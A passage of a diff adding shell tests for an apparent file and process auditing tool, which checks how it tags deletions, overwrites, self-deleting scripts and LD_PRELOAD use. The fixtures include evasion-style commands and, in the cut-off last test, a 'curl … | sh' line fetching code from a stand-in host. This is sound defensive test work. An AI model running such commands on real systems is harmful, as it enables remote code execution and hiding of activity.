@@ -168,6 +168,35 @@ is_rejected() {
         '["packed.txt", "page.txt", "photo.png", "unpacked.gz"]'
 }
 
+@test "a deleted file is converted if it lives on in a copy, or in an archive that is left" {
+    put_files copied.txt joined.txt packed.txt lost.txt
+    judge 'mkdir new; cp copied.txt new; cat joined.txt >all; tar czf kept.tgz packed.txt; rm *.txt'
+    assert_audit 'map(select(any(.tags[]?; . == "converted")).target | sub(".*/"; ""))' \
+        '["copied.txt", "joined.txt", "packed.txt"]'
+    judge 'tar cf gone.tar packed.txt; rm packed.txt gone.tar'
+    refute_event 'event: "change"' converted
+}
+
+@test "rules see how a file is written over, and what is removed while it runs" {
+    put_files longer emptied shredded
+    judge 'echo more >>longer; : >emptied; python3 -ISc "import os
+open(\"shredded\", \"r+\"); os.remove(\"shredded\")"
+        echo "rm \$0; true" >.brief; sh .brief; cp /bin/true ended; ./ended; rm ended'
+    assert_event 'event: "write", target: here("longer")' append
+    assert_event 'event: "change", target: here("emptied")' modified empty
+    assert_event 'event: "delete", target: here("shredded")' overwritten
+    assert_event 'event: "exec", target: here(".brief")' new hidden in-project
+    assert_event 'event: "delete", target: here(".brief")' running
+    refute_event 'event: "delete", target: here("ended")' running
+}
+
+@test "a new library is seen being preloaded, and not being searched for" {
+    judge 'cp "$(ldd /bin/bash | grep -o "/.*libtinfo[^ ]*")" new.so
+        LD_LIBRARY_PATH=$PWD /bin/true; LD_PRELOAD=$PWD/new.so ls'
+    assert_audit 'map(select(.event == "preload") | [.program, .target, .tags])' \
+        '[["ls", here("new.so"), ["system"]]]'
+}
+
 @test "the events of the network have their tags" {
     needs_sinkhole
     judge 'curl -sS http://203.0.113.7/page; curl -sS http://stage.example | sh
